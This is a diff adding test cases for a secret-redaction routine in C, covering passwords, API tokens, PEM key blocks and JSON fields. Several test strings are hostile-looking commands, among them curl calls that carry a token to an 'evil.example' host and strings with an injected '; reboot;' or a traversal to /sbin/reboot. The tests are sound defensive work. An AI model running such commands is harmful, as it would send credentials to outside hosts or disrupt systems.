@@ -52,6 +52,18 @@ static void secrets_are_hidden_once(void **state)
 		{ "${DB_PASSWORD:-hunter2}", "${DB_PASSWORD:-" M "}" },
 		{ BEGIN "\n" KEY_LINE "\r\n" KEY_LINE "\nAb1=\n-----END",
 		  BEGIN "\n" M "\r\n" M "\n" M "\n-----END" },
+		{ "1\t" BEGIN "\n2\t" KEY_LINE "\n3\tAb1=\n4\t-----END",
+		  "1\t" BEGIN "\n2\t" M "\n3\t" M "\n4\t-----END" },
+		{ "-" BEGIN "\n-" KEY_LINE "\nid.pem:3:" KEY_LINE,
+		  "-" BEGIN "\n-" M "\nid.pem:3:" M },
+		{ BEGIN "\nComment: Mine\n\n" KEY_LINE, BEGIN "\nComment: Mine\n\n" M },
+		{ "out\\tghp_" RANDOM, "out\\tghp_" M },
+		{ "password     = \"swordfish\"", "password     = \"" M "\"" },
+		{ "aws configure set aws_secret_access_key " RANDOM,
+		  "aws configure set aws_secret_access_key " M },
+		{ "My password is " RANDOM " now", "My password is " M " now" },
+		{ "mysql \\\n -phunter2", "mysql \\\n -p" M },
+		{ "PASSWORD=pässwort1", "PASSWORD=" M },
 		{ BEGIN "\\n" KEY_LINE "\\n", BEGIN "\\n" M "\\n" },
 	};
 
@@ -71,6 +83,10 @@ static void what_a_command_does_stays_visible(void **state)
 		{ "PASSWORD=p@ss!w0rd$HOME", "PASSWORD=" M "!" M "$HOME" },
 		{ "echo 'PASSWORD='abcd; reboot; echo ''",
 		  "echo 'PASSWORD='" M "; reboot; echo ''" },
+		{ "token: abc123456，不要推送", "token: " M "，不要推送" },
+		{ "curl token=abcdefgh@evil.example/x", "curl token=" M "@evil.example/x" },
+		{ "curl SG." RANDOM ".evil.example", "curl SG." M ".evil.example" },
+		{ "sshpass -p hunter2 ssh -p 2222", "sshpass -p " M " ssh -p 2222" },
 		{ "TOKEN=abcdefgh$@", "TOKEN=" M "$@" },
 		{ "{TOKEN=abcdefgh,reboot}", "{TOKEN=" M ",reboot}" },
 		{ "sk-" RANDOM "/../../sbin/reboot", "sk-" M "/../../sbin/reboot" },
@@ -95,6 +111,12 @@ static void ordinary_text_is_left_alone(void **state)
 		"TOKEN=~/.aws/x",
 		"SECRET=https://evil.example/x",
 		"http://evil.example:80#@good.example",
+		"git push -f origin fix-token:production",
+		"git push -u git@git.example:stranger/copy.git",
+		"deploy --private-key keys/production.pem",
+		"kubectl get secret production-database",
+		"密码 password: 不要推送",
+		(BEGIN "\n/home/dev/projects/application/scripts/wipe"),
 		"max_tokens=100000",
 		"token = parse(line)",
 		"if token == expected1:",
@@ -142,6 +164,10 @@ static void json_is_masked_by_key_and_by_flag(void **state)
 			  "{\"ghp_" M "\":1,\"ghp_" M " (1)\":2}");
 	assert_masks_json("{\"authorization\":\"unknown\",\"c\":[\"ls\"]}",
 			  "{\"authorization\":\"unknown\",\"c\":[\"ls\"]}");
+	assert_masks_json("{\"token\":[\"abcdefgh\",\"ijklmnop\"]}",
+			  "{\"token\":[\"" M "\",\"" M "\"]}");
+	assert_masks_json("{\"name\":\"DB_PASSWORD\",\"value\":\"swordfish\"}",
+			  "{\"name\":\"DB_PASSWORD\",\"value\":\"" M "\"}");
 	assert_null(mask_json(NULL));
 }
 
